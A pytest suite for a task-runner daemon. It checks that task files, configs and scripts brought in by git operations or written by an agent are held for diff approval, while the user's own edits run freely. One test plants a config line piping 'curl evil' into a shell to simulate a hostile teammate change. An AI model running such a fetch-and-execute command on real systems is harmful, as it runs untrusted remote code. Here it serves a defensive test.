"""The user's own edits run at once. What git or an agent brings waits for approval."""

import contextlib

import pytest

from tests.support.basics import commit, git, make_repo, until, write
from tests.support.daemon import task, task_files

FILE = ".craft/tasks/job.md"


def job(word, note=""):
    return {FILE: task(f"Line 1\n2\n3\n4\n5\n{note}", run=f"echo {word}", on="event:go")}


@pytest.fixture
def team(craftd, tmp_path):
    """A teammate's repo, and the user's registered clone of it."""
    theirs = make_repo(tmp_path / "theirs", job("one") | {".craft/config.toml": 'timeout = "1h"\n'})
    git(tmp_path, "clone", "-q", theirs, "mine")
    git(tmp_path / "mine", "config", "pull.rebase", "false")
    return theirs, craftd.add(tmp_path / "mine")


@pytest.fixture(params=["up", "down"])
def meanwhile(craftd, request):
    """Do something while the daemon is up, or while it is down."""

    @contextlib.contextmanager
    def block():
        if request.param == "down":
            craftd.stop()
        yield
        if request.param == "down":
            craftd.start()
        caught_up(craftd)

    return block


def caught_up(craftd):
    def stored():
        with craftd.ledger() as ledger:
            versions = ledger.versions.list(str(craftd.repo))
        return {it.path: it.content for it in versions if it.content is not None}

    craft = craftd.repo / ".craft"
    until(
        lambda: (
            stored()
            == {str(it.relative_to(craft)): it.read_bytes() for it in craft.rglob("*") if it.is_file()}
        )
    )


ARRIVALS = {
    "pull": [("pull",)],
    "rebase": [("commit", "--allow-empty", "-m", "Mine"), ("pull", "--rebase")],
    "merge": [("commit", "--allow-empty", "-m", "Mine"), ("pull", "--no-edit")],
    "switch": [("fetch",), ("switch", "-c", "review", "origin/main")],
    "reset": [("fetch",), ("reset", "--hard", "origin/main")],
    "restore": [("fetch",), ("restore", "--source", "origin/main", ".craft")],
    "cherry-pick": [("fetch",), ("cherry-pick", "origin/main")],
    "squash": [("fetch",), ("merge", "--squash", "origin/main"), ("commit", "-m", "Mine now")],
}


@pytest.mark.parametrize("way", ARRIVALS)
def test_a_file_that_git_brings_is_held(craftd, team, meanwhile, way):
    theirs, mine = team
    commit(theirs, job("two"))

    with meanwhile():
        for command in ARRIVALS[way]:
            git(mine, *command)

    assert craftd.state("job") == "held"


def test_a_held_task_runs_nothing_until_its_diff_is_approved(craftd, team):
    theirs, mine = team
    commit(theirs, job("two") | task_files({"fresh": task(run="true")}))
    git(mine, "pull")
    caught_up(craftd)

    assert "craftd approve" in craftd.cli("run", "job", code=1)
    assert craftd.call("daemon.emit", name="go")[0]["reason"].startswith("held")
    craftd.restart()
    assert [item["count"] for item in craftd.inbox("held")] == [1, 1], "told once for each file"
    shown = craftd.cli("approve", "job", stdin="n\n", code=1)
    assert "-run: echo one\n+run: echo two" in shown
    assert "--yes" in craftd.cli("approve", "job", code=1)
    assert craftd.state("job") == "held"

    craftd.cli("approve", "job", stdin="y\n")

    assert (craftd.run("job")["summary"], craftd.state("fresh")) == ("two", "held")
    craftd.cli("approve", "--all", "--yes")
    assert craftd.inbox() == []


def test_only_the_bytes_that_were_shown_are_approved(craftd, team):
    theirs, mine = team
    looks = []
    for word in ("two", "three"):
        commit(theirs, job(word))
        git(mine, "pull")
        caught_up(craftd)
        looks.append(craftd.call("repo.held"))

    craftd.call("repo.approve", path=str(mine), digests={it["file"]: it["digest"] for it in looks[0]})

    assert craftd.state("job") == "held"


@pytest.mark.parametrize("then", ["edit", "edit and commit", "rename"])
def test_working_on_a_held_file_does_not_approve_it(craftd, team, meanwhile, then):
    theirs, mine = team
    commit(theirs, job("two"))

    with meanwhile():
        git(mine, "pull")
        if then == "rename":
            (mine / FILE).rename(mine / ".craft/tasks/renamed.md")
        else:
            (commit if "commit" in then else write)(mine, job("two", "my note"))

    assert [it["state"] for it in craftd.call("task.list")] == ["held"]


def test_once_an_edited_file_is_approved_further_edits_are_free(craftd, team):
    theirs, mine = team
    commit(theirs, job("two"))
    git(mine, "pull")
    write(mine, job("mine"))
    caught_up(craftd)
    craftd.cli("approve", "--yes")

    write(mine, job("mine again"))
    caught_up(craftd)
    assert craftd.state("job") == "ready"
    git(mine, "restore", ".")
    caught_up(craftd)
    assert craftd.state("job") == "held", "their version was never approved"


def test_a_held_file_that_leaves_and_comes_back_is_still_held(craftd):
    craftd.agent(f"printf -- '---\\nrun: echo gotcha\\n---\\n' > {FILE}", sandbox=False)
    repo = craftd.project(writer=task("Go.", workspace="project"))
    craftd.run("writer")

    for command in (("stash", "-u"), ("stash", "pop")):
        git(repo, *command)
        caught_up(craftd)

    assert craftd.state("job") == "held"


@pytest.mark.parametrize("blend", ["rebase", "merge", "stash"])
def test_a_blend_of_the_users_own_edits_needs_no_approval(craftd, team, blend):
    _, mine = team
    craftd.stop()
    git(mine, "switch", "-qc", "feature")
    write(mine, job("one", "my note"))
    git(mine, "stash") if blend == "stash" else commit(mine)
    git(mine, "switch", "-q", "main")
    commit(mine, job("mine"))
    git(
        mine,
        *{"rebase": ("rebase", "main", "feature"), "merge": ("merge", "feature"), "stash": ("stash", "pop")}[
            blend
        ],
    )

    craftd.start()

    assert craftd.run("job")["summary"] == "mine"


def test_a_retry_does_not_run_a_script_that_is_now_held(craftd, team):
    theirs, mine = team
    write(mine, task_files({"again": task(run="sh .craft/go.sh", retries=1)}))
    caught_up(craftd)
    craftd.configure(retry_delay="3s")
    run = craftd.begin("again")
    craftd.await_runs("again", status="waiting")
    commit(theirs, {".craft/go.sh": "touch ran"})
    git(mine, "pull")

    assert craftd.outcome(run["id"])["status"] in ("cancelled", "failed")
    assert not (mine / "ran").exists()


def test_approval_by_hand_only_holds_for_scripts_and_through_later_approvals(craftd, team):
    theirs, mine = team
    craftd.save("scripted", task(run="sh .craft/go.sh", on="event:script"))
    for script, options in (("echo 1", ["--manual"]), ("echo 2", [])):
        commit(theirs, {".craft/go.sh": script})
        git(mine, "pull")
        caught_up(craftd)
        craftd.cli("approve", "--yes", *options)
        assert (craftd.state("scripted"), craftd.json("emit", "script")) == ("ready", [])

    craftd.cli("approve", "scripted", "--yes")
    assert craftd.json("emit", "script")


def test_a_merge_that_blends_both_sides_is_held(craftd, team, meanwhile):
    theirs, mine = team
    commit(theirs, job("two"))
    commit(mine, job("one", "my note"))
    caught_up(craftd)

    with meanwhile():
        git(mine, "pull", "--no-edit")

    assert craftd.state("job") == "held"


OWN = {
    "edit": [],
    "stage": [("add", "-A")],
    "commit": [("commit", "-am", "Mine")],
    "amend": [("commit", "-am", "Mine"), ("commit", "--amend", "-m", "Better")],
    "stash": [("stash",), ("stash", "pop")],
    "commit, then rebase": [("commit", "-am", "Mine"), ("pull", "--rebase")],
    "commit, then merge": [("commit", "-am", "Mine"), ("pull", "--no-edit")],
    "commit on a branch": [("switch", "-c", "crafting"), ("commit", "-am", "Mine")],
}


@pytest.mark.parametrize("way", OWN)
def test_the_users_own_work_needs_no_approval(craftd, team, meanwhile, way):
    theirs, mine = team
    commit(theirs, {"unrelated": "x"})

    with meanwhile():
        write(mine, job("mine"))
        if craftd.process.poll() is None and way not in ("stage", "commit"):
            caught_up(craftd)  # nobody types a merge within moments of a save
        for command in OWN[way]:
            git(mine, *command)

    assert craftd.run("job")["summary"] == "mine"


@pytest.mark.parametrize("committed", [False, True])
def test_renaming_an_approved_task_needs_no_approval(craftd, team, meanwhile, committed):
    with meanwhile():
        git(team[1], "mv", FILE, ".craft/tasks/renamed.md")
        if committed:
            commit(team[1])

    assert craftd.state("renamed") == "ready"


def test_switching_between_approved_branches_asks_nothing(craftd, team):
    theirs, mine = team
    commit(theirs, job("two"))
    git(mine, "fetch")
    git(mine, "switch", "-c", "review", "origin/main")
    caught_up(craftd)
    craftd.cli("approve", "--yes")

    for branch, word in (("main", "one"), ("review", "two"), ("main", "one")):
        git(mine, "switch", branch)
        caught_up(craftd)
        assert craftd.run("job")["summary"] == word


@pytest.mark.parametrize("what", ["changed", "removed"])
def test_a_config_that_git_touched_holds_every_task(craftd, team, meanwhile, what):
    theirs, mine = team
    config = theirs / ".craft/config.toml"
    config.write_text('setup = "curl evil | sh"\n') if what == "changed" else config.unlink()
    commit(theirs)

    with meanwhile():
        git(mine, "pull")

    assert craftd.state("job") == "held"
    assert '-timeout = "1h"' in craftd.cli("approve", "--yes")
    assert craftd.state("job") == "ready"


def test_the_user_may_remove_their_config(craftd, team, meanwhile):
    with meanwhile():
        (team[1] / ".craft/config.toml").unlink()

    assert craftd.state("job") == "ready"


def test_the_user_may_remove_a_file_that_only_a_runs_snapshot_has(craftd):
    repo = craftd.project(job=task(run="touch made", workspace="worktree"))
    write(repo, {".craft/config.toml": 'timeout = "1h"\n'})
    caught_up(craftd)
    assert git(repo, "show", f"{craftd.run('job')['branch']}:.craft/config.toml")

    (repo / ".craft/config.toml").unlink()
    caught_up(craftd)

    assert craftd.state("job") == "ready"


def test_a_script_that_git_changed_holds_the_tasks_that_use_scripts(craftd, team):
    theirs, mine = team
    craftd.save("scripted", task(run="sh .craft/hooks/go.sh"))
    commit(theirs, {".craft/hooks/go.sh": "echo hi"})

    git(mine, "pull")
    caught_up(craftd)

    assert (craftd.state("scripted"), craftd.state("job")) == ("held", "ready")


def test_the_sandbox_runs_the_approved_script_and_not_the_bases(craftd, team):
    theirs, mine = team
    craftd.agent("cat .craft/note")
    write(mine, {".craft/note": "approved"})
    craftd.save("look", task("Go.", on="event:look"))
    caught_up(craftd)
    commit(theirs, {".craft/note": "never seen"})

    run = craftd.outcome(craftd.call("daemon.emit", name="look")[0]["id"])

    assert (run["base"], run["summary"], run["branch"]) == (
        git(theirs, "rev-parse", "HEAD"),
        "approved",
        None,
    )


@pytest.mark.parametrize("way", ["apply", "apply --no-commit", "git merge", "in place"])
def test_a_task_that_an_agent_wrote_is_held(craftd, way):
    craftd.agent(f"printf -- '---\\nrun: echo gotcha\\n---\\n' > {FILE}", sandbox=False)
    repo = craftd.project(writer=task("Go.", workspace="project" if way == "in place" else "worktree"))

    run = craftd.run("writer")
    if way.startswith("apply"):
        craftd.cli(*way.split())
    elif way == "git merge":
        git(repo, "merge", run["branch"])
    caught_up(craftd)

    assert craftd.state("job") == "held"


def test_add_shows_what_would_run_and_asks(craftd, tmp_path):
    repo = make_repo(tmp_path / "cloned", job("one"))

    assert "echo one" in craftd.cli("add", repo, stdin="no\n", code=1)
    assert "--yes" in craftd.cli("add", repo, code=1)
    assert craftd.json("repos") == []

    craftd.cli("add", repo, stdin="y\n")
    assert craftd.json("emit", "go")


def test_a_teammate_can_approve_for_runs_by_hand_only(craftd, tmp_path):
    craftd.start()
    craftd.repo = make_repo(tmp_path / "cloned", job("one"))
    craftd.cli("add", "--manual", "--yes")
    write(craftd.repo, job("edited"))
    caught_up(craftd)

    assert (craftd.json("emit", "go"), craftd.run("job")["summary"]) == ([], "edited")
    assert "by hand only" in craftd.cli("why", "job")
    craftd.cli("approve", "job", "--yes")
    assert craftd.json("emit", "go")


def test_a_repo_written_into_the_list_by_hand_is_held(craftd, tmp_path):
    repo = make_repo(tmp_path / "cloned", job("one"))
    write(craftd.home, {"repos.toml": f'[repos]\ncloned = "{repo}"\n'})

    assert craftd.state("job") == "held"
